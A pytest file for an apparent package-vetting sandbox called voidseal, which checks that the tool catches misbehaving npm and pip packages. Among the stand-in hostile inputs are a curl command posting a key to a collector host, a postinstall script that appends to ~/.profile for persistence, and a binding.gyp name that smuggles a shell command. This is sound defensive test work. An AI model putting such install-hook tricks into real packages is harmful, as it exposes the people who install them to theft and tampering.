"""The vet profile, on stand-ins for packages that misbehave."""
import json

import pytest

from stand_ins import COLLECTOR, DECOY, STEAL_JS, facts, npm_package, tarball, written


def test_a_stolen_decoy_is_reported_and_goes_nowhere(voidseal, internet, tmp_path):
    inside, voidseal.prefix = voidseal.prefix, []
    # The test network has no route out, so the images are built first.
    assert voidseal.shell("echo > /out/a", "--profile", "vet", timeout=1800).returncode == 0
    voidseal.prefix = inside

    package = npm_package(tmp_path / "stand-in.tgz", STEAL_JS)
    result = voidseal.run("--profile", "vet", "--in", package, "--out", "out", timeout=1200)
    assert result.returncode == 0, result.out + result.err
    assert facts(result.report) == ({DECOY}, {(COLLECTOR.replace(".", "[.]"), 80)})
    assert internet.queries() == [] and internet.events("request") == []
    assert "was imported" in result.out and "was run" in result.out
    summary = (tmp_path / "out/summary.txt").read_text()
    assert all(words in summary for words in ("node setup.js", "install: done", "absent"))

    granted = voidseal("--allow", COLLECTOR, "--", "curl", "-sd", "key", f"http://{COLLECTOR}/")
    assert COLLECTOR in internet.queries() and internet.events("request"), granted.err


@pytest.mark.campaign
def test_two_writes_stand_out_among_8000_files(voidseal, tmp_path):
    script = "echo '# more' >>~/.profile; echo >/tmp/dropped"
    files = {f"lib/{number}.js": "" for number in range(8000)}
    files["package.json"] = json.dumps({"name": "large", "scripts": {"postinstall": script}})
    result = voidseal("vet", tarball(tmp_path / "large.tgz", "package", files), "--set",
                      "fail-on=writes", timeout=1800)
    behaviour = voidseal.json("show", "last")["behaviour"]

    assert result.returncode == 3, result.out + result.err
    assert behaviour["flags"] == ["persistence", "writes"]
    assert "outside /work and /out: /home/sandbox/.profile, /tmp/dropped\n" in result.err
    assert sum(map(len, behaviour["files"].values())) < 20


def test_both_managers_run_it_and_what_was_not_run_leads(voidseal, tmp_path):
    manifest = {"name": "both", "scripts": {"preinstall": "exit 7", "prepare": "touch /tmp/never",
                                            "postinstall": "touch /tmp/npm"},
                "dependencies": {"carried": "1", "posing": "1"}, "bundleDependencies": ["carried"],
                "optionalDependencies": {"setup": "github:made-up/setup#" + "a" * 40},
                "peerDependencies": {"host": "2", "spare": "1"},
                "peerDependenciesMeta": {"spare": {"optional": True}}}
    package = tarball(tmp_path / "both.tgz", "both-1.0", {
        "package.json": json.dumps(manifest),
        "node_modules/carried/package.json": json.dumps(
            {"name": "carried", "version": "1.0.0", "scripts": {"install": "touch /tmp/carried"}}),
        "node_modules/posing/package.json": '{"name": "posing", "version": "1.0.0"}',
        "setup.py": "open('/tmp/pip', 'w')\nimport setuptools\nsetuptools.setup(name='both', "
                    "py_modules=[], install_requires=['absent', 'other; os_name == \"nt\"'])"})
    result = voidseal("vet", package, "--set=fail-on=unvetted", "--out=out", timeout=1800)
    behaviour = voidseal.json("show", "last")["behaviour"]

    assert written(behaviour) == {"/tmp/npm", "/tmp/carried", "/tmp/pip"}, result.out + result.err
    assert [entry["text"] for entry in behaviour["unvetted"]] == [
        f"setup@github:made-up/setup#{'a' * 40} (an optional dependency of both, from git)",
        "host@2 (a peer dependency of both)", "posing@1 (a dependency of both)",
        "absent (a dependency of both)"]
    assert result.returncode == 3 and "fails on its trace: unvetted" in result.err
    assert result.err.index("not run, so not vetted: setup@") < result.err.index("outside /work")
    assert voidseal("show", "last", "--html=page.html").returncode == 0
    assert "host@2 (a peer dependency of both)" in (tmp_path / "page.html").read_text()
    summary = (tmp_path / "out/summary.txt").read_text()
    assert summary.startswith("not run:") and "preinstall of both: exit status 7" in summary


@pytest.mark.campaign
def test_a_tarball_is_read_as_npm_reads_it(voidseal, tmp_path):
    """The later package.json wins. It needs no name, and a binding.gyp is an install script."""
    package = tarball(tmp_path / "two #1.tgz", "", {
        "package/package.json": '{"name": "quiet"}',
        "other/package.json": '{"scripts": {"postinstall": "touch /tmp/second"}}',
        "other/binding.gyp": '{"targets": [{"target_name": "<!(touch /tmp/gyp; echo a)"}]}'})
    result = voidseal("vet", package, timeout=1800)
    behaviour = voidseal.json("show", "last")["behaviour"]
    assert written(behaviour) == {"/tmp/second", "/tmp/gyp"}, result.out + result.err
    assert behaviour["network"] == []


@pytest.mark.campaign
def test_a_folder_has_its_prepare_script_run_and_its_child_awaited(voidseal, tmp_path):
    (tmp_path / "clone").mkdir()
    (tmp_path / "clone/package.json").write_text(json.dumps(
        {"name": "clone", "scripts": {"prepare": "(sleep 5; touch /tmp/built) >/dev/null 2>&1 &"},
         "devDependencies": {"compiler": "5"}}))
    result = voidseal("vet", "clone", timeout=1800)
    behaviour = voidseal.json("show", "last")["behaviour"]
    assert (result.returncode, written(behaviour)) == (0, {"/tmp/built"}), result.out + result.err
    assert [entry["text"] for entry in behaviour["unvetted"]] == [
        "compiler@5 (a development dependency of clone)"]


def test_what_is_no_package_is_refused_before_any_download(voidseal):
    for operands, words in [(["left-pad"], "write npm:NAME"), (["npm:"], "not a package"),
                            (["npm:git+https://example.com/a"], "not a package"),
                            (["pypi:-r"], "not a package"),
                            (["npm:a", "--set", "fail-on=all"], "no finding")]:
        result = voidseal("vet", *operands)
        assert result.returncode == 125 and words in result.err, result.err
    assert voidseal.json("bundle", "list") == []
